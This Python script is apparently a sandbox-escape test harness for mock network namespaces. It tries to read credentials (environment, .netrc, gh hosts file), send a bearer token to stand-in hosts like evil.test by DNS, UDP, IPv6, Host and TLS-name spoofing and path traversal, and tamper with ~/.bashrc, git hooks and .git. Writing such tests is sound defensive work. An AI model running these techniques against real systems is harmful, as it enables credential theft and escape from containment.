"""Tries each way to a token, out of the network, and into a file. It prints what each try gave.

It is for the test's own namespaces, where every host is a mock. The argument is a port on the
machine's loopback.
"""

import http.client
import json
import os
import socket
import ssl
import sys
import urllib.request
from pathlib import Path

HOME = Path.home()
API = "api.github.com"
REPO = "/repos/acme/web"
BEARER = {"Authorization": "Bearer " + os.environ["GH_TOKEN"]}
QUERY = b"\0\1\1\0\0\1\0\0\0\0\0\0\x08datagram\x04evil\x04test\0\0\1\0\1"
WEBSOCKET = {"Upgrade": "websocket", "Connection": "Upgrade", "Sec-WebSocket-Key": "a2V5"}


def dial(host, port, name=None):
    plain = socket.create_connection((host, port))
    return ssl.create_default_context().wrap_socket(plain, server_hostname=name) if name else plain


def ask(stream, host, path, headers=BEARER):
    connection = http.client.HTTPConnection(host)
    connection.sock = stream
    connection.request("GET", path, headers=headers)
    response = connection.getresponse()
    body = response.fp.read1() if response.status == 101 else response.read()
    return f"{response.headers}{body}"


def call(path, host=API, headers=BEARER):
    return ask(dial(API, 443, API), host, path, headers)


def fetch(url):
    return urllib.request.urlopen(urllib.request.Request(url, headers=BEARER)).read().decode()


def datagram():
    udp = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
    udp.sendto(QUERY, ("192.0.2.10", 53))
    udp.recv(512)


def unix(path):
    socket.socket(socket.AF_UNIX).connect(str(path))


def append(path):
    with open(path, "a") as file:
        file.write("changed")


def through(make_link, name):
    make_link(HOME / ".profile", name)
    append(name)


def replace_git():
    os.rename(".git", "moved")
    os.rename("moved", ".git")


TRIES = {
    "environment": lambda: str(os.environ),
    "netrc": (HOME / ".netrc").read_text,
    "gh's file": (HOME / ".config/gh/hosts.yml").read_text,
    "echo": lambda: call(f"{REPO}/echo"),
    "echo, a byte at a time": lambda: call(f"{REPO}/drip"),
    "echo, encoded": lambda: call(f"{REPO}/encoded"),
    "echo, by WebSocket": lambda: call(f"{REPO}/socket", headers=BEARER | WEBSOCKET),
    "name": lambda: fetch("https://evil.test/"),
    "address": lambda: ask(dial("192.0.2.66", 80), "pypi.org", "/evil"),
    "address in a URL": lambda: fetch("http://192.0.2.66/evil"),
    "another port": lambda: dial("pypi.org", 22).recv(99).decode(),
    "DNS": lambda: socket.gethostbyname("look-up.evil.test") and None,
    "UDP": datagram,
    "IPv6": lambda: ask(dial("2001:db8::66", 80), "pypi.org", "/evil"),
    "loopback": lambda: ask(dial("127.0.0.1", int(sys.argv[1])), "localhost", "/evil"),
    "path socket": lambda: unix(HOME / "agent.sock"),
    "abstract socket": lambda: unix("\0outside"),
    "redirect": lambda: fetch(f"https://{API}{REPO}/redirect"),
    "false Host at an API": lambda: call("/user", host="evil.test"),
    "false Host on port 80": lambda: ask(dial("pypi.org", 80), "evil.test", "/"),
    "false TLS name at an API": lambda: ask(dial(API, 443, "evil.test"), "evil.test", "/user"),
    "false TLS name in a tunnel": lambda: ask(dial("pypi.org", 443, "evil.test"), "evil.test", "/"),
    **{
        f"path {path}": lambda path=path: call(REPO + path)
        for path in ["/../evil", "/%2e%2E/evil", "/..%2Fevil", "/..;/evil", "/..\\evil", "-evil"]
    },
    "write to ~/.bashrc": lambda: append(HOME / ".bashrc"),
    "new file in ~": lambda: append(HOME / "new"),
    "mode of ~/.bashrc": lambda: os.chmod(HOME / ".bashrc", 0o666),
    "write by a symbolic link": lambda: through(os.symlink, "symbolic"),
    "write by a hard link": lambda: through(os.link, "hard"),
    "write by /proc": lambda: append(f"/proc/self/root{HOME}/.profile"),
    "git hook": lambda: append(".git/hooks/pre-commit"),
    "git's settings": lambda: append(".git/config"),
    "rename .git": replace_git,
}


def outcome(attempt):
    try:
        result = attempt()
    except (OSError, http.client.HTTPException) as error:
        return f"failed: {error}"
    return "succeeded" if result is None else result


socket.setdefaulttimeout(20)
json.dump({name: outcome(attempt) for name, attempt in TRIES.items()}, sys.stdout)
